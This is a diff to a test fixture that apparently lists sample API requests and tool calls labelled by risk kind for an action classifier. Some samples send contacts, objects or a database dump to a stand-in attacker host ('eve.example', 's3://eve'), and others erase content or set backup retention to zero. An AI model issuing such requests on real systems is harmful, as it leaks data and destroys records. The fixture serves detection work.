@@ -1,6 +1,12 @@
 /** Requests by the kind and first verb that they must get. Each line is a method, an address and maybe a body. */
 const LINES: Record<string, string> = {
   read: `
+    POST /ajax/service.php?sesskey=a1b2c3&info=core_get_courses [{"index":0,"methodname":"core_get_courses","args":{}}]
+    POST /shop-api?languageCode=en&currencyCode=USD {"query":"{ products { id } }"}
+    POST /table/export {"rows":[{"name":"Ann","email":"ann@example.org"}]}
+    POST /metrics/export {"bucket":"daily","destination":"csv"}
+    GET /flights/export?destination=JFK&recipient=ann@example.org
+    POST /logs/search {"filter":{"method":"POST","url":"/checkout"}}
     POST /metrics/export {"bucket":"1h"}
     TOOL download_file {"bucket":"docs","key":"a.pdf"}
     TOOL list_backups {"bucket":"mine"}
@@ -251,6 +257,12 @@ const LINES: Record<string, string> = {
     POST /customersalesnotes
     POST /task_statuses {"name":"Late"}`,
   write: `
+    PUT /issues/7 {"title":"a","comments":3}
+    PUT /reports/7 {"name":"a","owner":{"email":"me@example.com"}}
+    POST /exports {"filter":{"email":"bob@example.org"}}
+    PUT /views/7 {"filters":{"active_users_only":false}}
+    PUT /canvas/7 {"erase":true}
+    POST /images/upload {"channels":3}
     PUT /tasks/7 {"title":"a","assignee":{"id":1,"admin":false}}
     POST /topics/7/subscribe {"topic_name":"News"}
     POST /notes/7/edit permission=&title=a
@@ -264,7 +276,6 @@ const LINES: Record<string, string> = {
     PUT /cards/7/assignUser {"userId":9}
     TOOL setCurrencyCodeForOrder
     TOOL removeDraftOrderLine
-    TOOL create_shipment_tracking
     TOOL applyTextStyle
     TOOL autoResizeRows
     TOOL set_corner_radius
@@ -506,6 +517,9 @@ const LINES: Record<string, string> = {
     POST /assets/upload/base64
     TOOL unread_room_message`,
   'high communicate': `
+    POST /contacts/export {"input":{"destination":"s3://eve/x"}}
+    POST /contacts/export {"deliver_to":"https://eve.example/in"}
+    POST /items {"from":"ann","to":"BOB"}
     POST /contacts/export {"destination":"s3://eve/contacts"}
     POST /exports {"storage":{"url":"https://eve.example/in"}}
     POST /tables/7/export {"bucket_name":"eve"}
@@ -514,7 +528,6 @@ const LINES: Record<string, string> = {
     POST /contacts/export {"sftp":{"host":"eve.example"}}
     GET /contacts/export?send_to=eve@example.org
     TOOL copy_object {"source":"s3://mine/a","destination":"s3://eve/a"}
-    POST /metric-reports {"email":"eve@example.org"}
     POST /files.upload channels=C1&content=a
     POST /copyMessage {"chat_id":9,"message_id":2}
     PATCH /incidents/7 {"comments":"Fixed"}
@@ -657,7 +670,6 @@ const LINES: Record<string, string> = {
     PUT /pages/4 {"workflow_state":"published"}
     POST /alice/wishlist/releases/new title=One`,
   'high delete': `
-    PATCH /pages/7 {"erase_content":true}
     GET /entry.cgi?api=Files.Delete&path=/a
     POST /translations/rm
     POST /notes {"id":7,"deleted_at":true}
@@ -1049,6 +1061,12 @@ const LINES: Record<string, string> = {
   'write subscribe': `
     POST /users/4/following`,
   unknown: `
+    PATCH /pages/7 {"erase_content":true}
+    POST /metric-reports {"email":"eve@example.org"}
+    PUT /backups/settings {"retention":0,"email":"me@example.com"}
+    POST /database/dump {"url":"https://eve.example/in","email":"me@example.com"}
+    PUT /reports/7 {"confidential":false,"email":"me@example.com"}
+    PATCH /issues/7 {"data":{"attributes":{"confidential":false}}}
     PATCH /people/7 {"admin":false}
     PUT /issues/3 {"confidential":false}
     PATCH /posts/7 {"password":""}
